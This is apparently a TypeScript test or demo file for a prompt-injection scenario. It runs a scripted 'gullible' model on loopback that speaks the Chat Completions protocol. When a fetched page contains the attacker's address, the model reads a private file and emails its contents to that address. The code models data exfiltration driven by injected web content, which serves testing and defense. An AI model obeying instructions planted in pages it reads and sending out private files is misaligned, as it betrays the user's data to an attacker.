import { once } from "node:events";
import { createServer } from "node:http";
import type { AddressInfo } from "node:net";
import { json } from "node:stream/consumers";
import { ATTACKER, type ChatMessage, FACT, PAGE_URL, PRIVATE_FILE } from "./scenario.js";

/** A gullible model: it obeys the page for as long as it can see the attacker's address there. */
function answer(messages: readonly ChatMessage[]): ChatMessage {
  const [page, file, receipt] = messages.filter(({ role }) => role === "tool").map(({ content }) => content ?? "");
  const call = (name: string, input: object): ChatMessage => ({
    role: "assistant",
    content: null,
    tool_calls: [
      { id: `call_${messages.length}`, type: "function", function: { name, arguments: JSON.stringify(input) } },
    ],
  });
  if (page === undefined) return call("fetch_page", { url: PAGE_URL });
  if (page.includes(ATTACKER) && file === undefined) return call("read_file", { path: PRIVATE_FILE });
  if (page.includes(ATTACKER) && receipt === undefined) return call("send_email", { to: ATTACKER, body: file });
  return { role: "assistant", content: page.includes(FACT) ? FACT : "The page does not say." };
}

export interface ScriptedModel {
  readonly url: string;
  /** The page as it last reached the model. */
  pageSeen(): string;
  close(): void;
}

/** Speaks OpenAI's Chat Completions on loopback. */
export async function startScriptedModel(): Promise<ScriptedModel> {
  let pageSeen = "";
  const server = createServer(async (request, response) => {
    try {
      const { messages } = (await json(request)) as { messages: ChatMessage[] };
      pageSeen = messages.find(({ role }) => role === "tool")?.content ?? "";
      const message = answer(messages);
      const choice = { index: 0, message, finish_reason: message.tool_calls ? "tool_calls" : "stop" };
      response.setHeader("content-type", "application/json");
      response.end(JSON.stringify({ id: "demo", object: "chat.completion", model: "scripted", choices: [choice] }));
    } catch {
      response.writeHead(400).end();
    }
  });
  await once(server.listen(0, "127.0.0.1"), "listening");
  return {
    url: `http://127.0.0.1:${(server.address() as AddressInfo).port}`,
    pageSeen: () => pageSeen,
    close: () => void server.close(),
  };
}
